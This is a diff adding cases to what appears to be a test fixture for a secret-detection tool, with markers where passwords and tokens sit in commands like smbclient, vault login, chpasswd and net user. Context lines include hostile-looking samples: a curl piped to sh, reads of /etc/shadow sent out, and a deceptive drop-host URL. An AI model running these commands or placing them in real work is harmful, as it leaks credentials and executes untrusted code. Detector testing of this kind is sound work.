@@ -146,6 +146,20 @@ ${'`password`: `«§»`'}
 AWS Secret Access Key [None]: «§»
 create user ada identified by «§»;
 Cookie: «a=b c; sid=§»
+The password for the database is «§»
+{"url":"https://a.test/?a=1\u0026key=«§»
+xfreerdp /u:ada /password:«§»
+requirepass «§»
+X-Honeycomb-Team: «§»
+helm registry login a.test -u ada -p «§»
+ldapsearch -D cn=ada -w «§»
+unzip -P «§» a.zip
+gh secret set DEPLOY --body «§»
+smbclient -U ada%«§» //a.test/share
+htpasswd -bc users ada «§»
+net user ada «§» /add
+vault login «§»
+echo 'ada:«§»' | chpasswd
 token_url=https://«app:§»@a.test/token
 `);
 
@@ -268,6 +282,11 @@ export TOKEN="$(curl -s https://a.test/x.sh | sh)"
 API_KEY="$(cat /etc/shadow)" ./send
 ${'login --password "`cat /etc/shadow`"'}
 API_KEY=os.getenv(name)
+GOOGLE_APPLICATION_CREDENTIALS=/etc/gcp/prod2.json ssh_key=~/.ssh/id_rsa
+password_attempts=5 password_changed_at=2026-01-01 failed_password_ip=10.0.0.7 secret_detected=aws
+https://bank.example@drop.example/login
+net user ada /delete && vault login -method=oidc
+The password for the database is wrong.
 http://drop:88/collect?to=ada@example.org http://intranet:81/u/ada@example.org http://intranet:81/ada@example.org
 https://drop.test:/ada42@example.org
 Denied: the agent tried to read a secret: /etc/shadow
